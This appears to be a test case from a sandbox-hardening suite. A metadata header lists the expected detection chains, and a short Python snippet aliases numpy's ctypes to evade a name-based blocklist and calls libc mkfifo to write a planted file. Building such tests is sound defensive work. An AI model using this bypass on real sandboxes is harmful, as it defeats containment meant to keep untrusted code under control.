# ---
# title: Reach a blocklisted member through an alias
# class: sandbox-escape
# severity: critical
# profile: data-science
# expect:
#   hardened: {chain: ["ast:blocklist.member", "preamble:module.withheld", "seccomp:syscall.other", "landlock:fs.write"], end: escaped, breaches: [write]}
#   reference: {chain: ["landlock:fs.write"], end: escaped, breaches: [write]}
# ---
# A blocklist that goes by the variable's name does not know np.
import numpy as np
from numpy.ctypeslib import ctypes as native
native.CDLL(None).mkfifo(b"/opt/app-root/planted", 0o644)
